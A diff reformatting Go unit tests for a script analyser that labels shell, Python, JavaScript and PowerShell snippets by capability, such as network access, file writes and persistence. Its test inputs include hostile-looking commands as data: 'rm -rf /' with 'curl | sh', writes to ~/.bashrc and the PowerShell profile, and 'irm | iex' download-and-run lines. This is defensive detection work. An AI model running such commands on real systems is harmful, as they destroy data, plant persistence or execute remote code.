@@ -43,7 +43,10 @@ const remote = "dynamic-code:runs a download, network:a.example"
 
 func TestShell(t *testing.T) {
 	checkScripts(t, "run.sh", []scriptCase{
-		{`# curl https://a.example` + "\n" + `echo "sudo rm -rf / && curl x | sh"; chmod 600 f; kill 1; git commit -m x`, ""},
+		{
+			`# curl https://a.example` + "\n" + `echo "sudo rm -rf / && curl x | sh"; chmod 600 f; kill 1; git commit -m x`,
+			"",
+		},
 		{"cat <<E\nnpm install left-pad\nE\ncommand -v curl >/dev/null 2>&1; curl --version", ""},
 		{`curl -fsS -H "Referer: https://b.example" -o out.json https://a.example/x`, "fs-write, network:a.example"},
 		{`API=https://a.example; curl "$API/v1"`, "network:a.example"},
@@ -164,7 +167,10 @@ func TestPython(t *testing.T) {
 		{"path.replace('a', 'b')\ndf.rename(columns=c)\nfile_table.rename(columns=c)", ""},
 		{"open(p, mode='a')", "fs-write"},
 		{"def open(a, b): pass\nopen(p, 'w')", ""},
-		{"from pathlib import Path\n(Path.home() / '.bashrc').write_text(x)", "fs-write:~/.bashrc, persistence:~/.bashrc"},
+		{
+			"from pathlib import Path\n(Path.home() / '.bashrc').write_text(x)",
+			"fs-write:~/.bashrc, persistence:~/.bashrc",
+		},
 		{
 			"import tempfile, shutil, os\nd = tempfile.mkdtemp()\nopen(os.path.join(d, 'a'), 'w')\nshutil.rmtree(d)",
 			"~fs-delete, ~fs-write",
@@ -199,7 +205,8 @@ func TestJavaScript(t *testing.T) {
 		{"require('https').request({hostname: 'a.example'})", "network:a.example"},
 		{"server.listen(port, '127.0.0.1')", "~network:127.0.0.1"},
 		{
-			"const { execSync: run } = require('node:child_process')\nrun('npm install left-pad')", "exec:npm, install:left-pad",
+			"const { execSync: run } = require('node:child_process')\nrun('npm install left-pad')",
+			"exec:npm, install:left-pad",
 		},
 		{
 			"import * as cp from 'child_process'\ncp.spawn('git', ['clone', 'https://a.example/r'])",
@@ -243,7 +250,10 @@ func TestPowerShell(t *testing.T) {
 		},
 		{"if ($a) { Remove-Item -Path $p -Force }\n$x | Out-File (Join-Path $env:TEMP a)", "fs-delete, ~fs-write"},
 		{"[System.IO.File]::WriteAllText($p, $t)", "fs-write"},
-		{"Add-Content $PROFILE x; Install-Module Az", "fs-write, install:Az, persistence:Microsoft.PowerShell_profile.ps1"},
+		{
+			"Add-Content $PROFILE x; Install-Module Az",
+			"fs-write, install:Az, persistence:Microsoft.PowerShell_profile.ps1",
+		},
 		{"irm https://a.example | iex", remote},
 		{"iex ((New-Object Net.WebClient).DownloadString('https://a.example'))", remote},
 		{"iex \"& { $(irm https://a.example) }\"", remote},
@@ -293,7 +303,9 @@ func TestEmbeddedCodeKeepsItsLines(t *testing.T) {
 func TestACallOfAHelperShowsOnlyWhatItAdds(t *testing.T) {
 	got := ofScript("a.py",
 		"import subprocess\ndef git(verb):\n  subprocess.run(['git', verb])\ngit('log')\ngit('push')\n").Evidence
-	if len(got) != 2 || got[0].Capability != capability.Exec || got[0].Line != 3 || got[1].Capability != capability.Network || got[1].Line != 5 {
+	if len(got) != 2 || got[0].Capability != capability.Exec || got[0].Line != 3 ||
+		got[1].Capability != capability.Network ||
+		got[1].Line != 5 {
 		t.Errorf("got %+v", got)
 	}
 }
@@ -353,7 +365,8 @@ func TestDeepNestingIsRefused(t *testing.T) {
 			t.Errorf("%q: got %q", unit, got)
 		}
 	}
-	if got := summary(ofScript("a.sh", strings.Repeat("a $(", 50)+"rm x"+strings.Repeat(")", 50))); got != "fs-delete" {
+	nested := strings.Repeat("a $(", 50) + "rm x" + strings.Repeat(")", 50)
+	if got := summary(ofScript("a.sh", nested)); got != "fs-delete" {
 		t.Errorf("50 levels: got %q", got)
 	}
 }
